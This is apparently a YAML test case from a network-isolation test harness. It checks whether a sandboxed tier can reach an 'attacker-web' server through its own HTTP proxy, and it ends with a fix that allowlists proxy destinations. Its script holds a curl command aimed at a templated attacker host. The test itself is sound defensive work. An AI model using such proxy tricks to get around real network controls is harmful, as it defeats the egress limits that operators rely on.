id: network/proxy-http
kind: hostile
purpose: Asks the tier's own proxy for the attacker's web server, by name and by address.
severity: critical
references: [T1090, T1071.001]
needs: { programs: [curl] }
success: { arrived: attacker-web }
fix: Let the proxy pass only the hosts and ports on an allowlist, by name and by address.
sh: |
  in_arena || exit
  # With no proxy variable, curl connects directly.
  proxy=${http_proxy:-${HTTP_PROXY:-${https_proxy:-${HTTPS_PROXY:-${all_proxy:-$ALL_PROXY}}}}}
  attempt
  curl -sS -m 2 --noproxy '' -x "$proxy" http://{{attacker-web.name}}/{{mark}} {{attacker-web.url}}/{{mark}}
